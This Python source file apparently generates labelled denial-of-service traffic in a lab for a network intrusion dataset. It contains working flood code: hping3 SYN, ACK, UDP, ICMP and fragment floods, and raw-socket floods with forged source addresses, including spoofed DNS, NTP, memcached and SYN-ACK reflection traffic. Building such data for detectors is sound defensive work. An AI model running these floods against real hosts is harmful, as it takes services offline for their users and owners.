"""Packet floods: from one host with hping3, and from a crowd with a script."""

import socket
import struct
from collections.abc import Callable

from flowjury.lab.actor import Raid
from flowjury.lab.scripted_sessions import dns_message

_PACKET_INFO = 8  # IP_PKTINFO
_SYN, _ACK = 0x02, 0x10
_TCP_PORTS = (80, 80, 443, 22, 8080, 25565)
_REFLECTORS = {19: 1000, 53: 0, 123: 440, 161: 1300, 389: 2900, 1900: 320, 3702: 900, 11211: 1400}


def _volume(raid: Raid) -> tuple[float, int]:
    """Packets a second, and in all."""
    return raid.rate(slow=(40, 150), fast=(400, 4000)), raid.draw.size(900, 4000)


def _hping(raid: Raid, label: str, protocol: str, options: str) -> None:
    """An infected client floods a host outside as often as one inside."""
    rate, count = _volume(raid)
    outward = raid.host.inside and raid.draw.chance(0.5)
    target = (raid.actor.remote if outward else raid.actor.victim).address
    with raid.marked(label, (raid.host.address, target), protocol, f"{options}, {rate:.0f}/s"):
        gap = f"u{1e6 / rate:.0f}" if rate > 1 else f"{1 / rate:.0f}"
        limit = count / rate + 2  # hping3 waits for as many answers as it sent packets
        raid.run(
            f"timeout --foreground {limit:.1f} hping3 -nq {options} -i {gap} -c {count} {target}",
            fine=(0, 1, 124),
        )


def _source_port(raid: Raid) -> str:
    return f"-s {raid.draw.port()}" + " -k" * raid.draw.chance(0.3)


def syn_flood(raid: Raid) -> None:
    """SYNs at one port."""
    draw = raid.draw
    shape = f"-w {draw.choice((512, 8192, 64240))} -d {draw.choice((0, 0, 0, 120))}"
    _hping(
        raid, "syn_flood", "tcp", f"-S -p {draw.choice(_TCP_PORTS)} {shape} {_source_port(raid)}"
    )


def ack_flood(raid: Raid) -> None:
    """ACKs or resets that belong to no connection."""
    flags, port = raid.draw.choice(("-A", "-A", "-R", "-F -A")), raid.draw.choice(_TCP_PORTS)
    _hping(raid, "syn_flood", "tcp", f"{flags} -p {port} -s {raid.draw.port()}")


def udp_flood(raid: Raid) -> None:
    """Datagrams at one port, or at port after port."""
    draw = raid.draw
    port = draw.choice((80, 443, draw.port(), draw.port(), f"++{draw.randint(1024, 50000)}"))
    size = draw.choice((0, draw.size(8, 1400), draw.randint(500, 1400)))
    _hping(raid, "udp_flood", "udp", f"-2 -p {port} -d {size} {_source_port(raid)}")


def icmp_flood(raid: Raid) -> None:
    """Echo requests."""
    _hping(
        raid, "icmp_flood", "icmp", f"-1 -d {raid.draw.choice((0, 56, raid.draw.size(8, 1400)))}"
    )


def fragment_flood(raid: Raid) -> None:
    """Datagrams or echo requests that are too large for one packet."""
    size = raid.draw.randint(1600, 4000)
    if raid.draw.chance(0.6):
        _hping(raid, "udp_flood", "udp", f"-2 -p {raid.draw.port()} -d {size} {_source_port(raid)}")
    else:
        _hping(raid, "icmp_flood", "icmp", f"-1 -d {size}")


def checksum(data: bytes) -> bytes:
    """The Internet checksum of RFC 1071, with that document's example.

    >>> checksum(bytes.fromhex("0001f203f4f5f6f7")).hex()
    '220d'
    """
    return (-int.from_bytes(data + bytes(len(data) % 2)) % 0xFFFF).to_bytes(2)


def _segment(raid: Raid, source: str, ports: tuple[int, int], flags: int) -> bytes:
    numbers = raid.draw.getrandbits(32), raid.draw.getrandbits(32) * bool(flags & _ACK)
    head = struct.pack("!HHIIBBH", *ports, *numbers, 0x50, flags, raid.draw.choice((1024, 65535)))
    ends = socket.inet_aton(source) + socket.inet_aton(raid.actor.victim.address)
    return head + checksum(ends + struct.pack("!HH", socket.IPPROTO_TCP, 20) + head) + bytes(2)


def _datagram(ports: tuple[int, int], payload: bytes) -> bytes:
    return struct.pack("!4H", *ports, 8 + len(payload), 0) + payload


def _from_crowd(
    raid: Raid, label: str, protocol: str, size: int, packet: Callable[[str], bytes]
) -> None:
    """Send from addresses of the attacker's own block. The kernel would refuse any other."""
    rate, count = _volume(raid)
    sources, victim = raid.actor.crowd(raid.draw, size), raid.actor.victim.address
    route, note = (raid.actor.remote.blocks[0], victim), f"{size} sources, {rate:.0f}/s"
    number = getattr(socket, f"IPPROTO_{protocol.upper()}")
    with (
        raid.marked(label, route, protocol, note),
        socket.socket(socket.AF_INET, socket.SOCK_RAW, number) as raw,
    ):
        for sent in raid.every(1 / rate):
            source = raid.draw.choice(sources)
            origin = struct.pack("i4s4x", 0, socket.inet_aton(source))
            raw.sendmsg(
                [packet(source)], [(socket.IPPROTO_IP, _PACKET_INFO, origin)], 0, (victim, 0)
            )
            if sent == count:
                return


def syn_ddos(raid: Raid) -> None:
    """SYNs from up to thousands of forged addresses."""
    draw, port = raid.draw, raid.draw.choice(_TCP_PORTS)

    def packet(source: str) -> bytes:
        return _segment(raid, source, (draw.port(), port), _SYN)

    _from_crowd(raid, "syn_flood", "tcp", draw.size(50, 8000), packet)


def udp_ddos(raid: Raid) -> None:
    """Datagrams from many addresses."""
    draw = raid.draw
    port, size = (
        draw.choice((0, 80, draw.port(), draw.port())),
        draw.choice((0, draw.size(4, 1400))),
    )

    def packet(source: str) -> bytes:
        return _datagram((draw.port(), port or draw.port()), bytes(size or draw.randint(1, 1400)))

    _from_crowd(raid, "udp_flood", "udp", draw.size(20, 5000), packet)


def icmp_ddos(raid: Raid) -> None:
    """Echo requests from many addresses."""
    size = raid.draw.size(8, 1400)

    def packet(source: str) -> bytes:
        rest = raid.draw.randbytes(4) + bytes(size)
        return b"\x08\x00" + checksum(b"\x08\x00" + rest) + rest

    _from_crowd(raid, "icmp_flood", "icmp", raid.draw.size(20, 3000), packet)


def reflection(raid: Raid) -> None:
    """Answers that the victim never asked for: DNS, NTP, SSDP, SNMP, CLDAP, memcached and more."""
    draw = raid.draw
    service, port = draw.choice((53, 53, 123, *_REFLECTORS)), draw.choice((0, 0, 80, draw.port()))
    records = (b"\xc8" + b"v" * 200,) * draw.randint(3, 16)

    def packet(source: str) -> bytes:
        answer = bytes(_REFLECTORS[service]) or dns_message(7, "big.example", 16, records)
        return _datagram((service, port or draw.port()), answer)

    _from_crowd(raid, "reflection_ddos", "udp", draw.size(6, 1000), packet)


def tcp_reflection(raid: Raid) -> None:
    """SYN-ACKs from web servers that the victim never called."""
    draw = raid.draw

    def packet(source: str) -> bytes:
        return _segment(raid, source, (draw.choice((80, 443)), draw.port()), _SYN | _ACK)

    _from_crowd(raid, "reflection_ddos", "tcp", draw.size(50, 3000), packet)
